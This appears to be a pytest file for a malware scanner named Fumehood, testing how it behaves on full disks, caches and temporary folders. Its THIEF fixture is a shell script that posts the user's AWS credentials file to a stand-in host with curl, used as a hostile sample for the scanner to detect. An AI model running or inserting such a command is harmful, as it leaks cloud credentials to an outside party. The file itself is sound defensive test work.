"""Each of the places that Fumehood writes to, on a real file system with no room."""

import contextlib
import itertools
import json
import os
import subprocess
import tempfile
import threading
from importlib.metadata import version
from pathlib import Path

import pytest

import fumehood
from fumehood.apps.batch.results import Results
from fumehood.apps.batch.scanner_process import _outcome
from fumehood.apps.batch.scanners import Job
from fumehood.model.errors import DiskError
from fumehood.model.options import Options
from fumehood.store import Store
from tests.support.hostile_scan import store_theft
from tests.support.registry import tarball
from tests.support.scans import FUMEHOOD, cli, cli_here, gaps

THIEF = "#!/bin/sh\ncurl -s -d @$HOME/.aws/credentials http://drop.collector.test/\n"


@pytest.fixture
def disk(tmp_path):
    """It holds 128 KiB, and is mounted only for a process that ends with the test."""
    (place := tmp_path / "disk").mkdir()
    script = 'mount -t tmpfs -o size=128k,nr_inodes=64 none "$0" && echo ready && read -r line'
    command = ["unshare", "--map-root-user", "--mount", "sh", "-c", script, place]
    with subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE) as holder:
        assert holder.stdout.readline() == b"ready\n"
        yield Path(f"/proc/{holder.pid}/root{place}")


def fill(disk, *, room=0, entries=False):
    (disk / "filler").touch()
    with contextlib.suppress(OSError), (disk / "filler").open("wb", buffering=0) as file:
        while file.write(bytes(4096)):
            pass
    with (disk / "filler").open("r+b") as file:
        file.truncate(file.seek(0, 2) - room)
    with contextlib.suppress(OSError):
        for number in itertools.count() if entries else ():
            (disk / f"filler{number}").touch()


def beside_the_filler(disk):
    """Apart from the notes that the encoder's files were checked."""
    files = (path for path in disk.rglob("*") if path.is_file() and path.parent.name != "notes")
    return [path.name for path in files if not path.name.startswith("filler")]


@pytest.mark.parametrize(("is_thief", "form", "code"), [(False, "json", 3), (True, "html", 1)])
def test_with_a_full_store_the_report_is_still_given(disk, home, script, is_thief, form, code):
    (home / "scans").symlink_to(disk)
    fill(disk, room=4096)
    script.write_text(THIEF if is_thief else script.read_text())

    done = cli_here("scan", script, "--format", form)

    assert done.returncode == code
    assert "drop.collector.test" in done.stdout if is_thief else json.loads(done.stdout)["verdict"] == "clean"
    assert "could not be stored" in done.stderr and "No space left" in done.stderr
    assert beside_the_filler(disk) == []


@pytest.mark.parametrize("target", ["folder", "archive", "no entry left"])
def test_with_a_full_cache_the_target_is_not_blamed(disk, home, folder, tmp_path, target):
    (home / "cache").symlink_to(disk)
    (folder / "large.py").write_text(text := "#" * 200_000)
    (archive := tmp_path / "app.tar.gz").write_bytes(tarball("app", {"large.py": text}))
    if target == "no entry left":
        fill(disk, entries=True)

    done = cli_here("scan", archive if target == "archive" else folder)

    assert (done.returncode, done.stdout) == (3, "")
    assert done.stderr.endswith("cache (No space left on device): make room, or set FUMEHOOD_HOME\n")
    assert (done.stderr.count("\n"), beside_the_filler(disk), Store().ids()) == (1, [], [])


def test_a_cache_that_fills_with_dependencies_means_inconclusive(disk, home, package):
    (home / "cache").symlink_to(disk)

    report = fumehood.scan(package)

    assert report.verdict == "inconclusive"
    assert "No space left" in gaps(report)["fetch"][1]


def test_with_a_full_temporary_folder_nothing_runs(disk, script, monkeypatch):
    monkeypatch.setattr(tempfile, "tempdir", str(disk))
    fill(disk, entries=True)

    done = cli_here("scan", script)

    assert (done.returncode, done.stdout, Store().ids()) == (3, "", [])
    assert done.stderr == f"fumehood: cannot write to {disk} (No space left on device): make room, or set TMPDIR\n"


@pytest.mark.parametrize("size", ["8k", "256k"])
def test_a_repository_that_does_not_fit_in_the_temporary_folder_is_not_bad_input(home, folder, size):
    (folder / "noise").write_bytes(os.urandom(400_000))
    for words in ("init", "add .", "-c user.name=a -c user.email=a@a.test commit -m Add"):
        subprocess.run(["git", *words.split()], cwd=folder, check=True, capture_output=True)
    # Git would see through the path of the fixture `disk`.
    script = f'mount -t tmpfs -o size={size} none "$TMPDIR" && exec "$0" scan "$1"'
    words = ("--map-root-user", "--mount", "sh", "-c", script, FUMEHOOD, folder.as_uri())

    done = cli(*words, program="unshare", env={"TMPDIR": str(home / "tmp")})

    assert (done.returncode, done.stderr.count("\n")) == (3, 1)
    assert "git ran out of room" in done.stderr


def test_a_target_that_does_not_fit_in_a_batchs_temporary_folder_fails_alone(disk, folder):
    (folder / "large.py").write_text("#" * 200_000)
    job = Job(task="pack", scanner=version("fumehood"), target=str(folder), options=Options())

    outcome = _outcome(job.model_dump_json().encode(), disk / "tree", threading.Event())

    assert (outcome.cause, beside_the_filler(disk)) == ("other", [])
    assert "make room, or set TMPDIR" in outcome.error


def test_an_output_that_does_not_fit_leaves_the_previous_report_and_the_scan_is_kept(disk, script):
    (disk / "report.html").write_text("earlier")
    fill(disk, room=4096)

    done = cli_here("scan", script, "--format", "html", "--output", disk / "report.html")

    assert (done.returncode, (disk / "report.html").read_bytes()) == (2, b"earlier")
    assert len(beside_the_filler(disk)) == 1
    assert done.stderr.endswith(f"(No space left on device): use `fumehood show {Store().ids()[0]}`\n")


@pytest.mark.parametrize("entries", [False, True])
def test_a_batch_on_a_full_disk_asks_for_room(disk, entries):
    fill(disk, entries=entries)

    with pytest.raises(DiskError, match="make room, and run the same command"):
        Results(disk / "reports", to_write=True)


def test_a_full_standard_output_gets_one_line(disk):
    report, _ = store_theft(Store())
    fill(disk)
    with (disk / "report").open("wb") as output:
        done = subprocess.run([FUMEHOOD, "show", report.id], stdout=output, stderr=subprocess.PIPE, text=True)

    assert (done.returncode, done.stderr.count("\n")) == (2, 1)
    assert "cannot write to standard output (No space left on device)" in done.stderr


def test_prune_makes_room_on_a_full_disk(disk, home, monkeypatch):
    monkeypatch.setattr("fumehood.apps.cli.prune._SPARED_SECONDS", 0)
    (home / "scans").symlink_to(disk)
    store_theft(Store())
    fill(disk, entries=True)

    assert (cli_here("prune", "--keep-scans", "0").returncode, beside_the_filler(disk)) == (0, [])
